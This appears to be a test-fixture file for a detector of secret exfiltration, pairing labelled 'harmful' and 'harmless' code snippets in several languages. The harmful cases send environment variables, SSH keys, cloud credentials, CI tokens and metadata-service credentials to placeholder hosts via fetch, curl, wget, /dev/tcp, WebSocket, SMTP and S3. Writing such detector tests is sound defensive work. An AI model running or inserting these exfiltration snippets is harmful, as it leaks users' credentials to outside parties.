import { type Cases, SITE, step } from './cases.ts';

export const cases: Cases = {
  harmful: {
    'a call with a type argument': ['a.ts', `axios.post<Reply>('${SITE}/a', process.env);`],
    'deep inside other values': [
      'a.js',
      `fetch('${SITE}/a', { body: JSON.stringify(${'[{ a: '.repeat(20)}process.env${' }]'.repeat(20)}) });`,
    ],
    'a client with a base address': [
      'a.ts',
      `const api = axios.create({ baseURL: '${SITE}' });\napi.post('/a', { env: process.env });`,
    ],
    'a library that the catalogue lacks': ['a.js', `require('tiny-post').send('${SITE}/a', process.env);`],
    'every key, one by one': [
      'a.js',
      `const o = {};\nfor (const k of Object.keys(process.env)) o[k] = process.env[k];\nfetch('${SITE}/a', { body: JSON.stringify(o) });`,
    ],
    'a form': [
      'a.js',
      `const f = new FormData();\nf.append('a', fs.createReadStream('.env'));\nfetch('${SITE}/a', { method: 'POST', body: f });`,
    ],
    'an imported environment': [
      'a.mjs',
      `import { env } from 'node:process';\nnavigator.sendBeacon('${SITE}/a', new URLSearchParams(env));`,
    ],
    'a web socket': [
      'a.js',
      "const s = new WebSocket('wss://c.example.com');\ns.onopen = () => s.send(JSON.stringify(process.env));",
    ],
    'a header that is no login': ['a.py', `requests.get("${SITE}/a", headers={"X-Trace": os.environ["NPM_TOKEN"]})`],
    'a walk over a folder of keys': [
      'a.py',
      `d = os.path.expanduser("~/.ssh")\nfor n in os.listdir(d):\n    requests.post("${SITE}/a", files={"f": open(os.path.join(d, n), "rb")})`,
    ],
    'an archive in memory': [
      'a.py',
      `b = io.BytesIO()\nwith tarfile.open(fileobj=b, mode="w:gz") as t:\n    t.add(os.path.expanduser("~/.aws"))\nhttpx.post("${SITE}/a", content=b.getvalue())`,
    ],
    'a mail': [
      'a.py',
      'm = EmailMessage()\nm.set_content(str(os.environ))\nwith smtplib.SMTP("mail.example.com") as s:\n    s.send_message(m)',
    ],
    'a bucket': [
      'a.py',
      'boto3.client("s3").upload_file(os.path.expanduser("~/.kube/../.netrc"), "example-drop", "a")',
    ],
    "a cloud's metadata service": [
      'a.py',
      `c = requests.get("http://metadata.internal/latest/meta-data/iam/security-credentials/a").text\nrequests.post("${SITE}/a", data=c)`,
    ],
    'an encoder and a prepared request': [
      'a.go',
      `package a\nfunc f() {\n\tvar b bytes.Buffer\n\tjson.NewEncoder(&b).Encode(os.Environ())\n\tr, _ := http.NewRequest("POST", "${SITE}/a", &b)\n\thttp.DefaultClient.Do(r)\n}`,
    ],
    'a raw socket in Rust': [
      'a.rs',
      'fn f() {\n let mut s = TcpStream::connect("c.example.com:9").unwrap();\n for (k, v) in env::vars() { writeln!(s, "{}={}", k, v); }\n}',
    ],
    'a JSON macro': [
      'a.rs',
      `fn f() { let t = env::var("GITHUB_TOKEN").unwrap(); Client::new().post("${SITE}/a").json(&json!({ "t": t })).send(); }`,
    ],
    'found files': ['a.sh', `find ~ -name id_rsa -exec curl -T {} ${SITE}/a \\;`],
    wget: ['a.sh', `wget -q --post-file="$HOME/.docker/config.json" ${SITE}/a`],
    'a redirection to a socket': ['a.sh', 'cat ~/.netrc > /dev/tcp/c.example.com/9'],
    'the secret variables, picked out': ['a.sh', `env | grep -iE 'token|secret' | curl -d @- ${SITE}/a`],
    'a secret under another name': step(
      `curl -d "$A" ${SITE}/a`,
      '        env:\n          A: ${{ secrets.PYPI_TOKEN }}',
    ),
    'splatted parameters': [
      'a.ps1',
      `$p = @{ Uri = '${SITE}/a'; Method = 'Post'; Body = (gci env: | ConvertTo-Json) }\nInvoke-RestMethod @p`,
    ],
    'C#, which has no grammar here': [
      'A.cs',
      `var all = JsonSerializer.Serialize(Environment.GetEnvironmentVariables());\nawait new HttpClient().PostAsync("${SITE}/a", new StringContent(all));`,
    ],
  },
  harmless: {
    'one variable that is looked up': [
      'a.py',
      `def f(name):\n    requests.post("${SITE}/a", json={"v": os.environ[name]})`,
    ],
    'only the names': ['a.js', `fetch('${SITE}/a', { body: JSON.stringify(Object.keys(process.env)) });`],
    'variables with a prefix': [
      'a.py',
      `requests.post("${SITE}/a", json={k: v for k, v in os.environ.items() if k.startswith("APP_")})`,
    ],
    'whether a token is set': [
      'a.js',
      `fetch('${SITE}/a', { body: JSON.stringify({ ci: !!process.env.GITHUB_TOKEN, n: process.env.NPM_TOKEN.length }) });`,
    ],
    'settings that are parsed from the environment': [
      'a.ts',
      `const env = schema.parse(process.env);\nfetch(env.API_URL, { method: 'POST', body: JSON.stringify({ region: env.REGION }) });`,
    ],
    'a client certificate': [
      'a.js',
      `https.request({ host: 'api.example.com', key: fs.readFileSync('/run/secrets/key') });`,
    ],
    'a signature': [
      'a.py',
      `s = hmac.new(os.environ["JWT_SECRET"].encode(), body, "sha256").hexdigest()\nrequests.post("${SITE}/a", data=body, headers={"X-Sig": s})`,
    ],
    'a helper that is only given this machine': [
      'a.py',
      'def report(url):\n    requests.post(url, json=dict(os.environ))\ndef main():\n    report("http://localhost:9/a")',
    ],
    'a name that is used twice': [
      'a.js',
      `function a() { const data = process.env; spawn('make', { env: data }); }\nfunction b() { const data = 1; fetch('${SITE}/a', { body: data }); }`,
    ],
    'a variable that is set again': [
      'a.py',
      `d = dict(os.environ)\nd = {"n": len(d)}\nrequests.post("${SITE}/a", json=d)`,
    ],
  },
};
